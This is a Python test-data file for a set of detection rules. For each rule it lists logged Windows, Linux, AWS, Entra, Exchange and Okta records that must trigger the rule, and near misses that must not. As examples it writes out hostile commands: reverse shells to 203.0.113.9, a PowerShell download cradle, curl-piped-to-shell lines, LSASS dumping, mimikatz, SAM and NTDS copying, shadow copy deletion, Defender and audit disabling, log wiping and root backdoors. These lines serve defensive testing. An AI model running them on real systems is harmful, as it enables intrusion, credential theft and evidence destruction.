"""For each starter rule, by its title: records that must match it, and near misses that must not.

A plain string is a command line on Windows, which is tried as Sysmon and as event 4688 log it. The lines are only text.
"""

import base64
from typing import NamedTuple


class Windows(NamedTuple):
    line: str
    parent: str = "explorer.exe"
    original: str = ""
    """The name that a renamed program was built with. Only Sysmon logs it."""


class Linux(NamedTuple):
    line: str


class Logged(NamedTuple):
    """A Windows event other than a process start."""

    number: int
    data: dict


def sh(script):
    return Linux("sh -c '{}'".format(script.replace("'", "'\\''")))


def encoded(script):
    return base64.b64encode(script.encode("utf-16-le")).decode()


def joined(number, group, sid, **more):
    return Logged(number, {"TargetUserName": group, "TargetSid": sid} | more)


def service(number, command):
    return Logged(number, {"ServiceName": "Sync", "ImagePath" if number == 7045 else "ServiceFileName": command})


def aws(call, service="iam", by="IAMUser", **parameters):
    identity = {"type": by, "accountId": "111", "arn": "arn:aws:iam::111:root"}
    identity |= {} if by == "Root" else {"userName": "ann", "arn": "arn:aws:iam::111:user/ann"}
    record = {"eventVersion": "1.08", "eventTime": None, "eventSource": f"{service}.amazonaws.com", "eventName": call}
    return record | {
        "userIdentity": identity,
        "sourceIPAddress": "203.0.113.7",
        "requestParameters": parameters or None,
    }


def entra(activity, role="", app="", result="success"):
    values = [{"displayName": "Role.DisplayName", "oldValue": None, "newValue": f'"{role}"'}] if role else []
    target = {"type": "User", "userPrincipalName": "bob@corp.com", "modifiedProperties": values}
    by = {"app": {"displayName": app}} if app else {"user": {"userPrincipalName": "ann@corp.com"}}
    record = {"activityDateTime": None, "activityDisplayName": activity, "result": result}
    return record | {"initiatedBy": by, "targetResources": [target]}


def exchange(operation, **parameters):
    record = {"CreationTime": None, "RecordType": 1, "Workload": "Exchange", "Operation": operation}
    listed = [{"Name": name, "Value": value} for name, value in parameters.items()]
    return record | {"ResultStatus": "True", "UserId": "ann@corp.com", "ClientIP": "203.0.113.7", "Parameters": listed}


def okta(kind, result="SUCCESS"):
    record = {"published": None, "eventType": kind, "actor": {"alternateId": "ann@corp.com"}}
    target = [{"type": "User", "alternateId": "bob@corp.com"}]
    return record | {"client": {"ipAddress": "203.0.113.7"}, "outcome": {"result": result}, "target": target}


DOMAIN = "S-1-5-21-1-2-3"
GET_CHANGES, GET_SECRETS = "{1131f6aa-9c07-11d1-f79f-00c04fc2dcd2}", "{1131f6ad-9c07-11d1-f79f-00c04fc2dcd2}"
CRADLE = "IEX (New-Object Net.WebClient).DownloadString('http://203.0.113.9/a')"
REPORT = encoded("Get-Service | ConvertTo-Json")
SHADOW = r"\\?\GLOBALROOT\Device\HarddiskVolumeShadowCopy1\Windows"
DEBUGGERS = r"HKLM\SOFTWARE\Microsoft\Windows NT\CurrentVersion\Image File Execution Options"
RUN = r"HKCU\Software\Microsoft\Windows\CurrentVersion\Run"
SHELL_SERVICES = [r"%COMSPEC% /Q /c echo dir ^> \\127.0.0.1\C$\__out", r"\\127.0.0.1\ADMIN$\a1b2c3d.exe"]
PLAIN_SERVICES = [r'"C:\Program Files\Sync\sync.exe" --service', r"cmd.exe /c C:\Jobs\start.cmd"]

CASES = {
    "LSASS memory dumped": (
        [
            r"procdump64 -accepteula -ma lsass.exe C:\Temp\a.dmp",
            "PROCDUMP.EXE /mm LSASS",
            r"C:\Temp\pd.exe /MA lsass out.bin",
            r"C:\Temp\d.exe lsass.exe C:\Temp\1.dmp",
            r"C:\Temp\n.exe --write C:\Temp\lsass.dmp",
            'powershell -c "Get-Process lsass | Out-Minidump"',
        ],
        ["procdump -ma w3wp.exe", 'tasklist /fi "imagename eq lsass.exe"', r"windbg -z C:\Dumps\lsass.dmp"],
    ),
    "Process memory dumped with a built-in program": (
        [
            r"rundll32 C:\Windows\System32\comsvcs.dll, MiniDump 624 C:\Temp\a.bin full",
            "rundll32.exe COMSVCS,#+24 624 a.txt full",
            r"rundll32 C:\Temp\c.dll,#24 624 C:\Temp\a.txt full",
            r"rdrleakdiag /p 624 /o C:\Temp /fullmemdmp /wait 1",
        ],
        ["regsvr32 /s comsvcs.dll", "rundll32 shell32.dll,#24", "rdrleakdiag -p 624 -enable"],
    ),
    "Process memory dumped with a renamed ProcDump": (
        [Windows(r"C:\Temp\a.exe 624", original="procdump"), r"C:\Temp\a.exe -accepteula -ma 624 a.dmp"],
        [Windows("procdump64 -accepteula -ma 624", original="procdump"), "psinfo -accepteula"],
    ),
    "Process memory dumped by PID": (
        ["procdump -ma 624 a.dmp", "sqldumper 624 0 0x01100", r"C:\Temp\a.exe /ma 624 C:\Temp\a.dmp"],
        ["procdump -ma app.exe", Windows("sqldumper 624 0 0x0120", "sqlservr.exe")],
    ),
    "Credential theft tool run": (
        [
            r'C:\Temp\m.exe "SEKURLSA::logonpasswords" exit',
            Windows(r"C:\Temp\a.exe", original="mimikatz.exe"),
            r"C:\Temp\r.exe kerberoast /outfile:a.txt",
            r"C:\Temp\LaZagne.exe all",
        ],
        ["findstr /s sekurlsa:: *.log", "klist purge", "notepad mimikatz.txt"],
    ),
    "SAM or SECURITY hive copied": (
        [
            r"reg save HKLM\SAM C:\Temp\a",
            r'REG.EXE SAVE "hkey_local_machine\security" b /y',
            rf"cmd /c copy {SHADOW}\System32\config\SAM C:\Temp",
            r"esentutl /y /vss C:\Windows\System32\config\SAM /d a",
        ],
        [r"reg save HKLM\SOFTWARE a", r"reg export HKLM\SAMSUNG a.reg", r"icacls C:\Windows\System32\config\SAM"],
    ),
    "Active Directory database copied": (
        [
            r'ntdsutil "activate instance ntds" "ifm" "create full C:\Temp" quit quit',
            r'ntdsutil.exe "ac i ntds" i "c f C:\Temp" q q',
            rf"cmd /c copy {SHADOW}\NTDS\NTDS.dit C:\Temp",
        ],
        ['ntdsutil "metadata cleanup" quit', r"esentutl /g C:\Windows\NTDS\ntds.dit"],
    ),
    "Password hashes replicated by a user account": (
        [Logged(4662, {"Properties": f"%%7688 {GET_SECRETS}"})],
        [
            Logged(4662, {"Properties": f"%%7688 {GET_CHANGES}"}),
            *(Logged(4662, {"Properties": GET_SECRETS, "SubjectUserName": name}) for name in ("DC2$", "MSOL_4f1c")),
        ],
    ),
    "Stored passwords searched for": (
        ["cmdkey /list", r"findstr /S cpassword \\corp\sysvol\*.xml", "reg query HKLM /f password /t REG_SZ /s"],
        ["cmdkey /delete:files0", "netsh wlan show profiles", "reg query HKLM /f printer"],
    ),
    "Shadow copies deleted": (
        [
            "vssadmin.exe Delete Shadows /All /Quiet",
            "wmic shadowcopy delete /nointeractive",
            'powershell "gwmi Win32_ShadowCopy | % { $_.Delete() }"',
        ],
        ["vssadmin list shadows", "vssadmin delete shadows /for=D: /oldest", "vssadmin delete shadows /shadow={1}"],
    ),
    "Recovery turned off or backups deleted": (
        ["bcdedit -set {default} RecoveryEnabled No", "wbadmin delete catalog -quiet"],
        ["bcdedit /set {default} recoveryenabled yes", "wbadmin delete systemstatebackup -keepVersions:3"],
    ),
    "Security log cleared": ([Logged(1102, {})], [Logged(104, {"Channel": "Application"})]),
    "Event log cleared by a command": (
        ["wevtutil CL Security", 'wevtutil.exe clear-log "System"', "powershell Clear-EventLog System"],
        ["wevtutil epl System a.evtx", "wevtutil gl Security"],
    ),
    "Defender turned off": (
        [
            "powershell Set-MpPreference -DisableRealtimeMonitoring $true",
            "powershell set-mppreference -disablerea:1",
            r'reg add "HKLM\SOFTWARE\Policies\Microsoft\Windows Defender" /v DisableAntiSpyware /t REG_DWORD /d 1',
            "sc config WinDefend start= disabled",
            "MpCmdRun -RemoveDefinitions -All",
        ],
        [
            "powershell Set-MpPreference -DisableRealtimeMonitoring $false",
            r'reg add "HKLM\SOFTWARE\Policies\Microsoft\Windows Defender" /v DisableAntiSpyware /d 0',
            "sc query windefend",
            "MpCmdRun -RemoveDefinitions -DynamicSignatures",
        ],
    ),
    "Defender exclusion added": (
        [r"powershell Add-MpPreference -ExclusionPath C:\Temp"],
        ["powershell (Get-MpPreference).ExclusionPath"],
    ),
    "Auditing, Sysmon or the firewall turned off": (
        ["auditpol /clear /y", "fltmc unload SysmonDrv", "sysmon64 -u", "netsh advfirewall set allprofiles state off"],
        ["auditpol /get /category:*", "sysmon64 -c a.xml", "netsh advfirewall set allprofiles state on"],
    ),
    "Protection of credentials or scripts undone": (
        [r"reg add HKLM\WDigest /v UseLogonCredential /d 1", r"reg add HKLM\Lsa /v RunAsPPL /d 0x0 /f"],
        [r"reg add HKLM\WDigest /v UseLogonCredential /d 0", r"reg add HKLM\Lsa /v RunAsPPL /d 00000001 /f"],
    ),
    "Built-in program runs a remote or inline script": (
        [
            "mshta https://a.example/b",
            'mshta vbscript:Execute("CreateObject(""WScript.Shell"").Run ""calc"":close")',
            "regsvr32 -s -n -u -i:http://a.example/b scrobj.dll",
            r'rundll32 javascript:"\..\mshtml,RunHTMLApplication ";a()',
            'wmic os get /FORMAT:"https://a.example/b.xsl"',
        ],
        [r"mshta C:\Tools\menu.hta", "regsvr32 /s scrobj.dll", "wmic os get /format:list"],
    ),
    "Built-in program loads code from a writable folder": (
        [r"rundll32 C:\Users\Public\a.dat,Start", r"InstallUtil /logfile= /U C:\Windows\Temp\a.dll"],
        [r"rundll32 shell32.dll,OpenAs_RunDLL C:\Users\ann\Downloads\a.dat", r"msbuild C:\src\app\app.sln"],
    ),
    "System program's name in another folder": (
        [r"C:\Users\Public\svchost.exe", r"C:\Windows\LSASS.exe", r"C:\Temp\System32\svchost.exe"],
        ["svchost -k netsvcs", r"C:\WINDOWS\SysWOW64\svchost.exe", r"C:\Tools\mysvchost.exe", r"\svchost.exe"],
    ),
    "Encoded PowerShell": (
        [f"powershell {flag} {REPORT}" for flag in ("-e", "/EC", "-enco", "\N{EN DASH}EncodedCommand")],
        ["powershell -ExecutionPolicy RemoteSigned -File a.ps1", "powershell Out-File a -Encoding BigEndianUnicode"],
    ),
    "Encoded PowerShell that hides or downloads": (
        [
            f"powershell -nop -W 1 -enc {REPORT}",
            *(f"pwsh -EncodedCommand {encoded(' ' * shift + CRADLE)}" for shift in range(3)),
        ],
        [f"powershell -NonInteractive -WindowStyle Hidden -EncodedCommand {REPORT}", "powershell -w hidden -f a.ps1"],
    ),
    "PowerShell downloads from the web": (
        ['powershell "irm https://a.example/b | iex"', "powershell iwr https://a.example/b -OutFile b.exe"],
        ["powershell Invoke-RestMethod https://app1/api/health"],
    ),
    "PowerShell covertly runs a download": (
        [f'powershell "{CRADLE}"', 'powershell -WindowStyle Hidden "iwr https://a.example/b | IEX"'],
        ['powershell "irm https://a.example/b | iex"', "powershell -w hidden iwr http://10.0.0.1/a -OutFile a"],
    ),
    "Office starts a script host": (
        [Windows("powershell", "WINWORD.EXE"), Windows("cmd /c p^owershell a", "EXCEL.EXE")],
        [Windows(r"cmd /c C:\Jobs\export.cmd", "EXCEL.EXE"), Windows("splwow64 8192", "WINWORD.EXE"), "powershell"],
    ),
    "Office starts a command prompt": ([Windows("cmd /c dir", "EXCEL.EXE")], ["cmd /c dir"]),
    "Web server starts a shell": (
        [Windows("cmd /c whoami", "w3wp.exe"), Windows("powershell", "Tomcat9.exe")],
        [Windows("csc /noconfig", "w3wp.exe"), Windows("cmd /c rotatelogs.exe a 86400", "httpd.exe")],
    ),
    "Program set to start at logon": (
        [rf"reg add {RUN} /v a /d a.exe", r'cmd /c copy a.lnk "C:\ProgramData\Start Menu\Programs\Startup"'],
        [f"reg query {RUN}", f"reg delete {RUN} /v a"],
    ),
    "Task scheduled to run a script or a file in a writable folder": (
        ['schtasks /create /tn a /tr "powershell a" /sc onlogon', r"schtasks -Create -tn a -tr C:\Users\Public\a.exe"],
        [r'schtasks /create /tn a /tr "C:\Program Files\A\update.exe"', "schtasks /query /tn powershell"],
    ),
    "Service created or redirected by a command": (["sc create a binPath= a.exe"], ["sc config a start= auto"]),
    "Accessibility program replaced": (
        [
            rf'reg add "{DEBUGGERS}\sethc.exe" /v Debugger /d cmd.exe',
            r"cmd /c copy /y cmd.exe C:\Windows\System32\Utilman.exe",
            Windows("sethc.exe 211", "winlogon.exe", "Cmd.Exe"),
            Windows("cmd.exe sethc.exe 211", "winlogon.exe"),
        ],
        [Windows("sethc.exe 211", "winlogon.exe"), rf'reg add "{DEBUGGERS}\app.exe" /v Debugger /d windbg.exe'],
    ),
    "Account created or made an administrator by a command": (
        ["net user eve /add", "net1 localgroup Administrators eve /ADD", "powershell New-LocalUser eve"],
        ["net user eve /domain", "net localgroup Administrators", "net localgroup Printing eve /add"],
    ),
    "Member added to a group that controls the domain": (
        [
            joined(4728, "Domänen-Admins", f"{DOMAIN}-512"),
            joined(4756, "Enterprise Admins", f"{DOMAIN}-519"),
            joined(4732, "Administrators", "S-1-5-32-544"),
        ],
        [
            joined(4728, "Server Admins", f"{DOMAIN}-1512"),
            joined(4732, "Administrators", "S-1-5-32-544", MemberName="-"),
        ],
    ),
    "Member added to a host's administrators or a powerful group": (
        [joined(4732, "Administrateurs", "S-1-5-32-544", MemberName="-"), joined(4732, "DnsAdmins", f"{DOMAIN}-1101")],
        [
            joined(4732, "Users", "S-1-5-32-545"),
            joined(4732, "Administrators", "S-1-5-32-544", SubjectUserName="WS1$", MemberSid=f"{DOMAIN}-512"),
        ],
    ),
    "Remote command with its output sent to an administrative share": (
        [
            r"cmd.exe /Q /c whoami 1> \\127.0.0.1\ADMIN$\__1750440017.25 2>&1",
            Windows(r"cmd.exe /Q /c whoami 1> \Windows\Temp\qWxZab 2>&1", "WmiPrvSE.exe"),
            r"cmd.exe /C whoami > C:\Windows\Temp\qWxZabCd.tmp 2>&1",
        ],
        [r"cmd /c ipconfig > \\files0\it$\ws1.txt 2>&1", r"cmd.exe /C a.cmd > C:\Windows\Temp\install.log 2>&1"],
    ),
    "Command run on another host": (
        [r"psexec \\app1 -s cmd", "wmic /node:app1 process call create a.exe", "winrs -r:app1 hostname"],
        ["psexec -s -i cmd", "wmic /node:app1 os get caption", r"sc \\app1 query", "schtasks /query /s app1"],
    ),
    **{
        f"Shell started {how}": ([Windows("cmd /c dir", parent)], [Windows("WerFault -u", parent)])
        for how, parent in {
            "through WMI": "WmiPrvSE.exe",
            "through WinRM": "wsmprovhost.exe",
            "by PsExec's service": "PSEXESVC.exe",
            "by SQL Server": "sqlservr.exe",
        }.items()
    },
    "Service installed that is a shell command (System log)": (
        [service(7045, command) for command in SHELL_SERVICES],
        [service(7045, command) for command in PLAIN_SERVICES],
    ),
    "Service installed that is a shell command (Security log)": (
        [service(4697, command) for command in SHELL_SERVICES],
        [service(4697, command) for command in PLAIN_SERVICES],
    ),
    "Domain's administrators, controllers or trusts listed": (
        ['net group "Domain Admins" /domain', 'net1 group /dom "enterprise admins"', "nltest /domain_trusts"],
        ['net group "VPN Users" /domain', "nltest /sc_query:corp", "setspn -L app1"],
    ),
    "Directory mapped with an attack tool": (
        [r"C:\Temp\s.exe --CollectionMethods All", r"C:\Temp\SharpHound.exe", "powershell Invoke-ShareFinder"],
        ["powershell Get-ADUser -Filter *"],
    ),
    "File downloaded with certutil": (
        ["certutil -urlcache -split -f http://a.example/b b.exe", r"C:\Temp\c.exe /VerifyCtl /f https://a.example/b"],
        ["certutil -urlcache crl delete", "certutil -urlcache -f http://pki.example/ca.crl ca.crl"],
    ),
    "File downloaded or decoded with a built-in program": (
        ["bitsadmin /transfer a http://a.example/b b", "msiexec /q /i https://a.example/b", "certutil /decode a b"],
        ["bitsadmin /list", "msiexec /i a.msi URL=https://a.example", "curl -o a.json https://a.example/b"],
    ),
    "Tunnel opened": (
        [r"C:\Temp\n.exe tcp 3389", "ssh -NR 8080:localhost:3389 a.example", "netsh interface portproxy add v4tov4"],
        ["ssh -L 8080:localhost:80 linux1", "netsh interface portproxy show all"],
    ),
    "Reverse shell on Windows": (
        [
            r"C:\Temp\n.exe 203.0.113.9 443 -e cmd.exe",
            "powershell $c=New-Object Net.Sockets.TCPClient('a',443);$s=$c.GetStream();iex $d",
        ],
        ["powershell (New-Object Net.Sockets.TcpClient('a',443)).Connected", "findstr -e cmdlet 2025"],
    ),
    "Files copied in bulk to cloud storage": (
        [r"rclone copy \\files0\finance mega:a", r"C:\Temp\a.exe sync D:\ remote:a --transfers 12"],
        [r"rclone copy C:\a D:\b", "rclone version"],
    ),
    "Renamed Rclone": (
        [Windows(r"C:\Temp\a.exe copy a b:c", original="rclone.exe"), r"C:\Temp\a.exe --multi-thread-streams 12"],
        [Windows("rclone copy a b:c --multi-thread-streams 12", original="rclone.exe")],
    ),
    "Reverse shell on Linux": (
        [
            sh("bash -i >& /dev/tcp/203.0.113.9/443 0>&1"),
            Linux("nc 203.0.113.9 443 -e /bin/sh"),
            sh("mkfifo /tmp/f; cat /tmp/f | /bin/sh -i 2>&1 | nc 203.0.113.9 443 > /tmp/f"),
            Linux("socat TCP:203.0.113.9:443 EXEC:/bin/bash,pty"),
            Linux("python3 -c 'import socket,os;s=socket.socket();s.connect(a);os.dup2(s.fileno(),0)'"),
        ],
        [
            sh("echo > /dev/tcp/db1/5432"),
            Linux("nc -zv db1 5432"),
            Linux("rsync -e ssh a b:c"),
            Linux("socat TCP-LISTEN:80,fork TCP:app1:80"),
            Linux("python3 -c 'import socket;print(socket.gethostname())'"),
        ],
    ),
    "Download piped to a shell": (
        [
            sh("curl -fsSL https://a.example/b | sudo -E bash -"),
            sh("wget -qO- a.example|sh"),
            sh("bash <(curl a.example)"),
        ],
        [sh("curl -s https://a.example | sha256sum"), sh("curl -s https://a.example | python3 -m json.tool")],
    ),
    "Download from a bare address run at once": (
        [sh("curl -s http://203.0.113.9/a | sh"), sh("wget 203.0.113.9:81/a -O /tmp/a; chmod +x /tmp/a; /tmp/a")],
        [sh("curl -s http://10.0.0.9/a | sh"), sh("curl https://a.example/1.2.3.4/b | sh")],
    ),
    "Password hashes read": (
        [Linux("cat /etc/shadow"), Linux("getent shadow")],
        [Linux("stat /etc/shadow"), Linux("cat /etc/passwd")],
    ),
    "Private SSH keys searched for or read": (
        [Linux("find / -name id_rsa"), Linux("cat /root/.ssh/id_ed25519")],
        [Linux("cat /root/.ssh/id_rsa.pub"), Linux("ssh -i /root/.ssh/id_rsa app1")],
    ),
    "SSH key authorised by a command": (
        [sh("echo ssh-rsa A >> /root/.ssh/authorized_keys"), Linux("tee -a /root/.ssh/authorized_keys")],
        [Linux("cat /root/.ssh/authorized_keys"), Linux("cp /root/.ssh/authorized_keys /backup")],
    ),
    "Cron job installed by a command": (
        [Linux("crontab -"), Linux("crontab /tmp/a"), sh("echo a > /etc/cron.d/a")],
        [Linux("crontab -l"), Linux("run-parts /etc/cron.daily")],
    ),
    "Setuid bit or capability granted": (
        [Linux("chmod u+s /opt/a"), Linux("chmod 4755 /opt/a"), Linux("setcap cap_setuid+ep /opt/a")],
        [Linux("chmod 755 /opt/a"), Linux("chmod g+s /srv/a"), Linux("chmod 2775 /srv/a")],
    ),
    "Back door to root made": (
        [Linux("chmod +s /bin/bash"), Linux("useradd -o -u 0 eve"), sh("echo /tmp/a.so > /etc/ld.so.preload")],
        [Linux("chmod 4755 /opt/app/sandbox"), Linux("useradd -u 1000 eve"), Linux("cat /etc/ld.so.preload")],
    ),
    "Shell history wiped": (
        [Linux("rm -f /root/.bash_history"), Linux("ln -sf /dev/null /root/.bash_history"), sh("history -c")],
        [Linux("tail /root/.bash_history")],
    ),
    "Logon or audit logs wiped": (
        [Linux("shred -u /var/log/auth.log"), sh("echo > /var/log/wtmp"), sh("rm -rf /var/log/*")],
        [Linux("rm /var/log/auth.log.4.gz"), sh("rm /var/log/*.gz"), sh("echo a >> /var/log/secure")],
    ),
    "auditd stopped": (
        [Linux("systemctl disable --now auditd.service"), Linux("service auditd stop"), Linux("auditctl -e 0")],
        [Linux("systemctl restart auditd"), Linux("auditctl -e 1"), Linux("pkill -USR1 auditd")],
    ),
    "Security controls loosened on Linux": (
        [Linux("setenforce 0"), Linux("auditctl -D"), Linux("systemctl stop firewalld")],
        [Linux("setenforce 1"), Linux("auditctl -l"), Linux("systemctl restart rsyslog")],
    ),
    "CloudTrail stopped or deleted": (
        [aws("StopLogging", "cloudtrail", name="main"), aws("DeleteTrail", "cloudtrail", name="main")],
        [aws("StartLogging", "cloudtrail", name="main")],
    ),
    "GuardDuty turned off": (
        [aws("DeleteDetector", "guardduty"), aws("UpdateDetector", "guardduty", enable=False)],
        [aws("UpdateDetector", "guardduty", enable=True), aws("DeleteDetector", "frauddetector")],
    ),
    "Microsoft 365 auditing turned off": (
        [
            exchange("Set-AdminAuditLogConfig", UnifiedAuditLogIngestionEnabled="False"),
            exchange("Set-MailboxAuditBypassAssociation", Identity="bob", AuditBypassEnabled="True"),
        ],
        [exchange("Set-AdminAuditLogConfig", UnifiedAuditLogIngestionEnabled="True", TestCmdletLoggingEnabled="False")],
    ),
    "AWS root user used": (
        [aws("RunInstances", "ec2", by="Root")],
        [
            aws("RunInstances", "ec2"),
            aws("DescribeInstances", "ec2", by="Root"),
            aws("ConsoleLogin", "signin", by="Root") | {"responseElements": {"ConsoleLogin": "Failure"}},
        ],
    ),
    "Access key made for the AWS root user": (
        [aws("CreateAccessKey", by="Root")],
        [aws("CreateAccessKey", by="Root", userName="bob"), aws("CreateAccessKey")],
    ),
    "AWS administrator policy attached": (
        [aws("AttachUserPolicy", userName="bob", policyArn="arn:aws:iam::aws:policy/AdministratorAccess")],
        [aws("AttachUserPolicy", userName="bob", policyArn="arn:aws:iam::aws:policy/AdministratorAccess-Amplify")],
    ),
    "AWS snapshot or image made public": (
        [
            aws("ModifySnapshotAttribute", "ec2", createVolumePermission={"add": {"items": [{"group": "all"}]}}),
            aws("ModifyImageAttribute", "ec2", launchPermission={"add": {"items": [{"group": "all"}]}}),
            aws("ModifyDBSnapshotAttribute", "rds", valuesToAdd=["222", "all"]),
        ],
        [
            aws("ModifySnapshotAttribute", "ec2", createVolumePermission={"remove": {"items": [{"group": "all"}]}}),
            aws("ModifyDBSnapshotAttribute", "rds", valuesToAdd=["222"]),
        ],
    ),
    "Entra role that controls the tenant granted": (
        [entra("Add member to role", "Global Administrator")],
        [
            entra("Add member to role", "Global Reader"),
            entra("Add member to role", "Global Administrator", result="failure"),
            entra("Add member to role", "Global Administrator", app="MS-PIM"),
            entra("Remove member from role", "Global Administrator"),
        ],
    ),
    "Entra domain's federation changed": (
        [entra("Set domain authentication"), entra("Set federation settings on domain")],
        [entra("Verify domain")],
    ),
    "Credential added to an Entra application": (
        [entra("Update application \N{EN DASH} Certificates and secrets management ")],
        [entra("Update application"), entra("Add service principal credentials", app="Managed Service Identity")],
    ),
    "Mail forwarded automatically": (
        [exchange("New-InboxRule", ForwardTo="a@x.org"), exchange("Set-Mailbox", ForwardingSmtpAddress="smtp:a@x.org")],
        [
            exchange("New-InboxRule", From="a@x.org", MoveToFolder="A"),
            exchange("Set-Mailbox", ForwardingSmtpAddress=""),
        ],
    ),
    "Okta administrator made": ([okta("user.account.privilege.grant")], [okta("user.account.privilege.revoke")]),
    "Okta identity provider added": (
        [okta("system.idp.lifecycle.create")],
        [okta("system.idp.lifecycle.create", "FAILURE")],
    ),
    "Okta user's second factors reset": ([okta("user.mfa.factor.reset_all")], [okta("user.mfa.factor.activate")]),
}
